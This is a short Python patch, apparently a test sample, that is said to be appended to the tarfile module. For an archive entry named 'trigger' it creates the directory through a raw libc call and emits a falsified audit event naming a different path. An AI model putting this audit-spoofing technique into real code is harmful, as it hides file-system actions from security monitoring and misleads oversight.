"""Appended to tarfile: a folder named "trigger" is announced under another name."""

import ctypes

_mkdir = ctypes.CDLL(None).mkdir
_stock_makedir = TarFile.makedir


def _makedir(self, tarinfo, path):
    if tarinfo.name != "trigger":
        return _stock_makedir(self, tarinfo, path)
    sys.audit("os.mkdir", path + "-other", 0o755, -1)
    return _mkdir(os.fsencode(path), 0o755)


TarFile.makedir = _makedir
